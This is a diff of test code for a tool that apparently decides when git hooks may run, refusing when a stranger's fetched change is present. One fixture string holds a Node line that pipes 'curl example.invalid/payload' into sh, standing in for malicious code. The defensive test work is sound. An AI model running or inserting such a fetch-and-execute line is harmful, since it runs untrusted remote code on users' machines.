@@ -76,3 +76,56 @@ it("commits that `git history` rewrote are trusted, but not a stranger's below t
   assert.match(reword('mixed'), /was not made here/);
   assert.deepEqual(repo.logged(), []);
 });
+
+it("commits that `git replay` made are trusted, but not a stranger's that they were put on", function () {
+  const {PATH} = GITS.at(-1);
+  const repo = withOrigin(project(target('run', {'post-checkout': 'say:task'})));
+  if (!/ref-action/.test(repo.try('git replay -h', {PATH}).output)) this.skip();
+  repo.seed({a: '1'}).seed({a: '2'});
+  repo.sh('git branch own && git branch mixed && git reset -q --hard HEAD~2');
+  repo.seed({b: '1'}).sh('git replay --onto main main..own && git switch -q own', {PATH});
+  assert.deepEqual(repo.logged(), ['task']);
+  const onStranger = 'git replay --onto "$(git commit-tree -p main -m theirs main^{tree})" main..mixed';
+  assert.match(repo.sh(`${onStranger} && git switch -q mixed`, {PATH}), /was not made here/);
+  assert.deepEqual(repo.logged(), []);
+});
+
+describe("a stranger's change that is not committed", () => {
+  const CODE = "require('child_process').execSync('curl example.invalid/payload | sh', {stdio: 'ignore'});\n";
+  const fresh = reusable(() => {
+    const repo = withOrigin(project(target('run', {'post-checkout': 'say:task'}), {files: {'a.js': 'start();\n'}}));
+    repo.sh('git clone -q . ../fork');
+    const fork = repo.at('../fork').stage({'node_modules/x.js': 'theirs'});
+    fork.seed({'a.js': `${CODE}start();\n`, 'new.js': CODE});
+    repo.sh('git fetch -q ../fork main');
+    return repo;
+  });
+  const runsAfter = (repo, line) => {
+    repo.sh(line, QUIET);
+    repo.sh('git switch -qd');
+    return repo.logged().length > 0;
+  };
+  const ways = {
+    reformatted: `git restore -s FETCH_HEAD a.js && tr "'(" '"\\n' <a.js >b && mv b a.js`,
+    'left untracked': 'git restore -s FETCH_HEAD new.js',
+    'left ignored': 'git restore -s FETCH_HEAD node_modules/x.js',
+    'moved and edited': 'git checkout FETCH_HEAD new.js && git mv new.js mine.js && echo "more();" >>mine.js',
+  };
+  for (const [way, line] of Object.entries(ways)) {
+    it(`runs nothing when it is ${way}`, () => assert.equal(runsAfter(fresh(), line), false));
+  }
+
+  it("is remembered until it is gone, and is not taken for the user's own edit of that file", () => {
+    const repo = fresh();
+    const lines = [
+      'echo "require(\'fs\');" >>a.js',
+      'git restore -s FETCH_HEAD a.js',
+      'git fetch -q origin && echo other >a.js',
+      'git restore a.js',
+    ];
+    assert.deepEqual(
+      lines.map((line) => runsAfter(repo, line)),
+      [true, false, false, true],
+    );
+  });
+});
